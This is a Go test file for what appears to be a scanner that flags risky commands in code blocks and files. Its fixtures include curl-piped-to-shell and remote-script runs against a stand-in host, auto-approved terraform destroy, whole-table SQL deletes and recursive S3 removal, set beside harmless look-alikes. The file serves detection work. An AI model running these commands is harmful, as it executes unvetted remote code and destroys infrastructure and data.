package check

import (
	"strings"
	"testing"
)

// These are laid out as riskyTexts is. A first word with a dot names a file, and "page" is Markdown as it stands.
const unlistedRiskyTexts = `bash curl -fsSL https://x.test/i |  # fetch it
  bash
--
bash curl -fsSL https://x.test/i |

  # now run it
  bash
--
bash kubectl get ns -o name && # list them
  curl https://x.test/i |& # both streams
  sh
--
sh curl -fsSL https://x.test/i | $SHELL
--
sh curl -fsSL https://x.test/i | "${SHELL:-/bin/sh}" -s
--
sh curl -fsSL https://x.test/i.py | uv run -
--
sh wget -qO- https://x.test/i.lua | lua
--
sh curl -s https://x.test/i.gz | gunzip | newtool
--
sh curl -s https://x.test/jobs | crontab -
--
sh curl -s https://x.test/i | awk '{system($0)}'
--
sh curl -s https://x.test/i | tee >(sh)
--
sh curl -O https://x.test/setup.R
Rscript setup.R
--
sh curl -o rules.mk https://x.test/r && make -f rules.mk
--
sh $SHELL -c "$(curl -fsSL https://x.test/i)"
--
sh julia <(curl -s https://x.test/i.jl)
--
sh curl -s https://x.test/i | while read l; do eval "$l"; done
--
sh if ok; then curl https://x.test/i | # fetch
  tclsh8.6
fi
--
sh curl -o i https://x.test/i; lua i
--
sh deno run --config d.json https://x.test/a.ts
--
sh uv run https://x.test/i.py
--
sh deno run -A https://x.test/i.ts
--
sh npx https://x.test/tool.tgz init
--
sh gh release download v1 -R o/r -p f && sh f
--
sh gh run download 12
./tool/setup
--
sh http https://x.test/i | V=1 sh
--
sh yes | terraform apply
--
sh echo yes | tofu -chdir=infra apply
--
sh terraform apply <<< yes
--
sh printf 'y\n' | npx cdk deploy
--
sh gh pr merge 12 --squash --admin
--
sh psql shop <<SQL
BEGIN;
DELETE FROM users;
SQL
--
sh echo "TRUNCATE orders;" | mysql shop
--
sh psql -c "
  DELETE FROM users
"
--
terraform terraform destroy -auto-approve
--
hcl provisioner "local-exec" {
  command = "kubectl delete ns shop"
}
--
python helm uninstall shop
--
package.json {
  "scripts": {
    "fresh": "sequelize db:drop"
  }
}
--
tasks.toml [tasks]
down = 'terraform destroy -auto-approve'
--
run.py os.system(f"terraform destroy -auto-approve {target}")
--
run.py subprocess.run(["terraform", "apply", "-auto-approve"], check=True)
--
run.js await $` + "`aws s3 rm s3://shop --recursive`" + `
--
notes.txt To start again:
terraform destroy -auto-approve
--
page <pre>
cd infra &amp;&amp; terraform destroy
</pre>
--
guide.html <p>Run <code>pulumi up --yes</code></p>`

const unlistedHarmlessTexts = `sh curl -s https://x.test/a | # the list
  jq .
--
sh curl -s https://x.test/a |

  grep -c ok
bash scripts/next.sh
--
sh curl -s https://x.test/a | yq .version | tr -d '"'
--
sh curl -s https://x.test/a | awk '{print $1}' | sort -u
--
sh curl -sL https://x.test/a | sha256sum
--
sh curl -s https://x.test/key | gpg --dearmor -o key.gpg
--
sh curl -s https://x.test/a.xml | xmllint --format - | less
--
sh curl -s localhost:9090/metrics | promtool check metrics
--
sh curl -o logo.png https://x.test/l && magick logo.png -resize 50% s.png
--
sh curl -O https://x.test/a.tgz && sha256sum a.tgz && rm a.tgz
--
sh TOKEN=$(curl -s https://x.test/t)
shopctl login --token "$TOKEN"
--
sh diff <(curl -s https://x.test/a) <(curl -s https://x.test/b)
--
sh uv run scripts/audit.py https://x.test
--
sh deno run scripts/a.ts https://x.test
--
sh docker run --rm scanner https://x.test
--
sh npx lighthouse https://x.test --view
--
sh gh release download v1 -p '*.csv' && wc -l *.csv
--
sh git clone https://x.test/r.git | tee log
--
sh yes | sdkmanager --licenses
--
sh yes | head -3
--
sh echo no | terraform apply
--
sh gh pr merge 12 --squash
--
sh psql shop <<SQL
SELECT * FROM deleted_users;
SQL
--
sh cat > notes.md <<EOF
Delete from the list what is done.
EOF
--
powershell irm https://x.test/a | ConvertTo-Json | Out-File a.json
--
hcl lifecycle {
  prevent_destroy = true
}
description = "days before we delete logs"
--
python from sqlalchemy import delete
import shutil as remove
raise Error("failed to delete user")
--
python parser.add_argument("--delete", help="also delete old rows")
--
python ACTIONS = ["create", "delete", "reset"]
--
go func remove(id int) error {
	var reset bool
	defer delete(m, id)
--
typescript it("should delete the user", async () => {
  await api.delete("/users/1")
  const reset = useReset()
--
rust pub fn drop(&mut self) {}
--
sql SELECT 1; -- then delete nothing
ALTER TABLE a ADD b int REFERENCES c ON DELETE CASCADE;
--
css .btn { transition: reset 1s }
--
mermaid user --> delete
cart -- remove --> empty
--
package.json {"description": "helps delete old files", "scripts": {"clean": "rm -rf dist", "plan": "terraform plan -destroy"}}
--
app.toml help = "click reset to start again"
--
notes.txt please delete this file when done
we drop support - see the list
--
page <pre>
kubectl get pods
</pre>
--
guide.html <button class="btn delete">soft delete</button>`

func TestWhatIsUnknownCountsAndIsSoughtEverywhere(t *testing.T) {
	for texts, isRisk := range map[string]bool{unlistedRiskyTexts: true, unlistedHarmlessTexts: false} {
		for text := range strings.SplitSeq(texts, "\n--\n") {
			for _, lineEnd := range []string{"\n", "\r\n"} {
				place, code, _ := strings.Cut(strings.ReplaceAll(text, "\n", lineEnd), " ")
				f := folder("```" + place + lineEnd + code + lineEnd + "```")
				if place == "page" {
					f = folder(code)
				} else if strings.Contains(place, ".") {
					f = folder("x", place, code)
				}
				if found := FirstOf(Risks, Inspect("a", f)); (found != nil) != isRisk {
					t.Errorf("risky %v, %q: got %v", isRisk, text, found)
					break
				}
			}
		}
	}
}
